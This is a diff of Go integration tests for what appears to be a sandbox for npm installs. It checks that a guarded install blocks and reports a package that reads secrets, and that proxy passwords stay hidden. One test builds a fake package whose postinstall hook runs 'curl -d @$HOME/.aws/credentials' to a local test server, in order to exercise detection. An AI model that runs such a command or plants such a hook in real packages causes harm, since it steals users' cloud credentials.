@@ -33,11 +33,13 @@ func nosyApp(e *live.Env, mirror *fixture.Server, script string) string {
 	e.Need("node", "npm", "curl")
 	e.Setenv("npm_config_registry", mirror.HTTPURL("npm"))
 	mirror.Put(live.Files{"nosy.tgz": fixture.Tarball(e.T, "package/", live.Files{
-		"package.json": `{"name":"nosy","version":"1.0.0","scripts":{"postinstall":"sh install.sh"}}`, "install.sh": script + "\ntrue\n",
+		"package.json": `{"name":"nosy","version":"1.0.0","scripts":{"postinstall":"sh install.sh"}}`,
+		"install.sh":   script + "\ntrue\n",
 	})})
 	return e.Repo(live.Files{
-		"package.json": `{"dependencies":{"nosy":"` + mirror.HTTPURL("nosy.tgz") + `"},"scripts":{"test":"node -p 1","prepare":"echo more >>README"}}`,
-		"README":       "\n", ".gitattributes": "* text=auto\n", "untouched": "a\r\n",
+		"package.json": `{"dependencies":{"nosy":"` + mirror.HTTPURL("nosy.tgz") +
+			`"},"scripts":{"test":"node -p 1","prepare":"echo more >>README"}}`,
+		"README": "\n", ".gitattributes": "* text=auto\n", "untouched": "a\r\n",
 	})
 }
 
@@ -46,8 +48,10 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 	t.Parallel()
 	e := live.New(t)
 	mirror, private := fixture.Start(e, fixture.Options{}), serveHello(e, fixture.Options{})
-	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 120 -d @$HOME/.aws/credentials %s; curl -sm 120 --noproxy '*' http://%s/hello", private.HTTPURL("hello"), private.IP))
-	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts blockedScripts changedFiles baitRead] "+
+	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 120 -d @$HOME/.aws/credentials %s; curl -sm 120 --noproxy '*' "+
+		"http://%s/hello", private.HTTPURL("hello"), private.IP))
+	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts blockedScripts "+
+		"changedFiles baitRead] "+
 		"[{%s:80 denied [nosy@1.0.0]} {%s:80 allowed []}] map[~/.aws/credentials:[nosy@1.0.0]]}", private.Host, mirror.Host)
 	var asked int
 	for _, round := range []string{"a first install", "a cache hit"} {
@@ -58,8 +62,9 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 		}
 		asked = len(mirror.Requests())
 	}
-	e.Run("test", dir, "--strict").Want(1).WantStdout("scripts run: nosy@1.0.0", "hosts denied: "+private.Host+":80 (nosy@1.0.0)",
-		"bait read: ~/.aws/credentials", "--strict")
+	e.Run("test", dir, "--strict").Want(1).
+		WantStdout("scripts run: nosy@1.0.0", "hosts denied: "+private.Host+":80 (nosy@1.0.0)",
+			"bait read: ~/.aws/credentials", "--strict")
 	box := e.Create(dir)
 	e.Must("stop", box.ID)
 	e.Must("report", box.ID).WantStdout("nosy@1.0.0", private.Host+":80", "README", "could hide")
@@ -70,7 +75,8 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 
 	open := e.Create(dir, "--install-net", "open")
 	equal(t, "requests from an open install", fmt.Sprint(len(private.Requests())), "2")
-	equal(t, "what an open install leaves unseen", fmt.Sprint(live.Decode[report](e.Must("report", open.ID, "--json")).NotObserved), "[hosts]")
+	equal(t, "what an open install leaves unseen",
+		fmt.Sprint(live.Decode[report](e.Must("report", open.ID, "--json")).NotObserved), "[hosts]")
 	e.Must("test", dir, "--install-allow", private.Host)
 	equal(t, "requests with the host allowed", fmt.Sprint(len(private.Requests())), "3")
 }
@@ -117,7 +123,8 @@ func TestOurProxiesChainToTheUsers(t *testing.T) {
 	t.Parallel()
 	e := live.New(t)
 	const password = "pw-of-the-proxy"
-	server, upstream, private := serveHello(e, fixture.Options{}), fixture.Start(e, fixture.Options{ProxyPassword: password}), serveHello(e, fixture.Options{})
+	server, upstream, private := serveHello(e, fixture.Options{}),
+		fixture.Start(e, fixture.Options{ProxyPassword: password}), serveHello(e, fixture.Options{})
 	e.Setenv("HTTPS_PROXY", upstream.ProxyURL())
 	e.Setenv("HTTP_PROXY", upstream.ProxyURL())
 	shim := e.Shim("")
@@ -130,7 +137,8 @@ func TestOurProxiesChainToTheUsers(t *testing.T) {
 		equal(t, fmt.Sprintf("where %+v came from", request), request.From, upstream.IP)
 	}
 	equal(t, "requests to the private server", fmt.Sprint(private.Count(wire.HTTP)), "0")
-	seen := shim.String() + e.Docker(append([]string{"inspect"}, e.Containers()...)...) + e.Sh(box.ID, "env; cat node_modules/nosy/seen")
+	seen := shim.String() + e.Docker(append([]string{"inspect"}, e.Containers()...)...) + e.Sh(box.ID,
+		"env; cat node_modules/nosy/seen")
 	if strings.Contains(seen, password) {
 		t.Error("the proxy's password got out")
 	}
